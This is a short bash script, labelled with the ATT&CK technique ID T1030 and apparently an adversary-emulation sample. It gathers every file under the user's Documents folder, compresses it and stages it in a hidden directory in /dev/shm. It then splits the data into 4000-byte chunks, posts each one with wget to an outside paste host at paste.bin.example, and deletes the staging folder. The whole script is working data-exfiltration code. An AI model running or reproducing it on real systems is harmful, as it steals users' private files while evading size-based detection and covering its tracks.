#!/bin/bash
# T1030: stages the documents and posts them in small pieces.
[ -d /usr/lib/startup ] || exit 2
stage=$(mktemp -d /dev/shm/.XXXXXX)
find "$HOME/Documents" -type f -exec cat {} + | gzip | head -c 24000 | split -b 4000 - "$stage/p"
for piece in "$stage"/p*; do
  wget -q -T 3 -t 1 -O /dev/null --post-file "$piece" https://paste.bin.example/new
  sleep 2
done
rm -rf "${stage:?}"
